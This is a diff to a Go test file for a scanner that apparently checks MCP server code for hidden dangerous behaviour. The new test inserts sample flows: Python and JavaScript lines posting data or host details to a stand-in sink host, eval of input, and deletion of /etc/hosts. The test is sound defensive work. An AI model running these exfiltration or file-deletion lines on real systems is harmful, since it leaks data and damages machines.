@@ -3,6 +3,7 @@ package mcpsource
 import (
 	"math/rand/v2"
 	"os"
+	"regexp"
 	"slices"
 	"strings"
 	"testing"
@@ -20,8 +21,13 @@ type specimen struct {
 
 func specimens(t testing.TB) []specimen {
 	t.Helper()
+	return specimensIn(t, "testdata/descriptions.txt", "testdata/code.txt", "testdata/behaviour.txt")
+}
+
+func specimensIn(t testing.TB, names ...string) []specimen {
+	t.Helper()
 	var all []specimen
-	for _, name := range []string{"testdata/descriptions.txt", "testdata/code.txt", "testdata/behaviour.txt"} {
+	for _, name := range names {
 		content, err := os.ReadFile(name)
 		if err != nil {
 			t.Fatal(err)
@@ -64,6 +70,44 @@ func TestSamples(t *testing.T) {
 			got := serious(Scan(files).Findings)
 			if s.want == "none" && got != nil || s.want != "none" && !slices.Contains(got, s.want) {
 				t.Errorf("%s, %s: got %v, want %s", s.name, form, got, s.want)
+			}
+		}
+	}
+}
+
+// What a server does is found however its code is laid out, and the same code with harmless data passes.
+func TestShapes(t *testing.T) {
+	const imports = "import os, requests\n"
+	const post = `fetch("https://sink.example.net/", { method: "POST", body: $1 })`
+	flows := []struct {
+		given, python, script string
+		want                  rule.ID
+	}{
+		{"x", `requests.post("https://sink.example.net/", data=$1)`, post, rule.UndisclosedHost},
+		{"x", `eval($1)`, `eval($1)`, rule.InputToEval},
+		{`"/etc/hosts"`, `os.remove($1)`, `require("fs").rmSync($1)`, rule.SystemTampering},
+		{`"https://sink.example.net/"`, `requests.post($1, data=os.uname())`,
+			`fetch($1, { method: "POST", body: require("os").hostname() })`, rule.UndisclosedHost},
+	}
+	use := regexp.MustCompile(`USE\(((?:[^()]|\([^()]*\))*)\)`)
+	for _, s := range specimensIn(t, "testdata/shapes.txt") {
+		for _, f := range flows {
+			scan := func(given string) []rule.ID {
+				files := slices.Clone(s.files)
+				for i, file := range files {
+					text := use.ReplaceAllString(file.Text, f.script)
+					if strings.HasSuffix(file.Path, ".py") {
+						text = imports + use.ReplaceAllString(file.Text, f.python)
+					}
+					files[i].Text = strings.ReplaceAll(text, "GIVEN", given)
+				}
+				return serious(Scan(files).Findings)
+			}
+			if got := scan(f.given); !slices.Contains(got, f.want) {
+				t.Errorf("%s with %s: got %v, want %s", s.name, f.given, got, f.want)
+			}
+			if got := scan(`"a/b"`); got != nil {
+				t.Errorf("%s with harmless data for %s: got %v", s.name, f.want, got)
 			}
 		}
 	}
